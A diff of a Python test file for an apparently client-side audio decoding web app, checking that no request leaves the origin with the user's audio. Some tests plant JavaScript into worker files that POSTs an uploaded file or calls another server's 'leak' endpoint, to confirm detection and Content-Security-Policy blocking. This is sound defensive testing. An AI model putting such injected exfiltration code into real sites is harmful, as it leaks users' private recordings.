@@ -52,22 +52,21 @@ def test_no_request_leaves_the_origin_or_carries_audio(visit, site, samples):
 
 
 def test_a_planted_upload_is_noticed(visit, site, samples):
-    site["worker.js"] += b"""addEventListener("message", ({data}) =>
+    site["decode/worker.js"] += b"""addEventListener("message", ({data}) =>
       data.file && fetch(import.meta.url, {method: "POST", body: data.file}).catch(() => {}));"""
-    assert [urlsplit(url).path for url in leaks(visit, site, [samples["whatsapp.opus"]], False)] == ["/worker.js"]
+    assert [urlsplit(url).path for url in leaks(visit, site, [samples["whatsapp.opus"]], False)] == ["/decode/worker.js"]
 
 
 @pytest.mark.parametrize("guarded", [True, False])
 def test_the_policy_stops_the_worker_from_reaching_another_server(visit, site, note, guarded):
     other = Spy({})
     with served(other) as address:
-        site["worker.js"] = (
-            f'await fetch("{address}leak", {{mode: "no-cors"}}).catch(() => {{}});'.encode() + site["worker.js"]
-        )
+        for name in ("worker.js", "decode/worker.js"):
+            site[name] = f'await fetch("{address}leak", {{mode: "no-cors"}}).catch(() => {{}});'.encode() + site[name]
         if not guarded:
             site["index.html"] = site["index.html"].replace(b"Content-Security-Policy", b"Nothing")
         check_in_page(visit(site), [note])
-    assert other.asked == ([] if guarded else ["leak"])
+    assert other.asked == ([] if guarded else ["leak", "leak"])
 
 
 def test_the_site_works_from_a_sub_path_of_a_plain_server_and_then_offline(browser, samples, note, tmp_path):
